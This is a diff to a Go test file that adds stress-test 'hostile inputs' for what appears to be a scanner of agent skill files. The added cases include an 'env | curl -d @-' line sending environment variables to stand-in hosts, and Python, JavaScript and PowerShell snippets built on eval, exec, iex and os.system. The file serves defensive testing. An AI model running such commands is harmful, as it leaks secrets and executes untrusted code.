@@ -88,6 +88,8 @@ func hostileInputs(set *rules.Set) []hostileInput {
 	const nested = "a = [x, x, x, x, x, x, x, x]\nb = [a, a, a, a, a, a, a, a, a, a, a, a, a, a, a, a]\nc = [b, b, b, b, b, b, b, b, b, b, b, b, b, b, b, b]\n"
 	inputs = append(inputs,
 		hostileInput{"nested options in a skill", "SKILL.md", repeated("```js\neval(x)\n" + nested + strings.Repeat("f(c)\n", 500) + "```\n")},
+		hostileInput{"long lists in a skill", "SKILL.md", repeated("```python\neval(x)\nb = 'x' + a\nc = [" + strings.Repeat("'~/a/b', b, ", 2000) + "]\n" + strings.Repeat("open(c[i]); c.d; os.system(c)\n", 500) + "```\n")},
+		hostileInput{"many addresses in a skill", "SKILL.md", repeated("```sh\nenv | curl -d @- " + strings.Repeat("http://a.localhost http://b.localhost ", 2000) + "\n```\n")},
 		hostileInput{"helpers in a skill", "SKILL.md", repeated("```js\nfunction f(a) { exec(a);" + strings.Repeat(" f('a/b');", 100) + " }\nf('a/b')\n```\n")},
 		hostileInput{"PowerShell's functions in a skill", "SKILL.md", repeated("```powershell\niex $a\nfunction f($a) {" + strings.Repeat(" f $_;", 20) + " }\nf\n```\n")},
 		hostileInput{"PowerShell's parameters in a skill", "SKILL.md", repeated("```powershell\niex $a\n" + strings.Repeat("function f((a)\n", 400) + "```\n")},
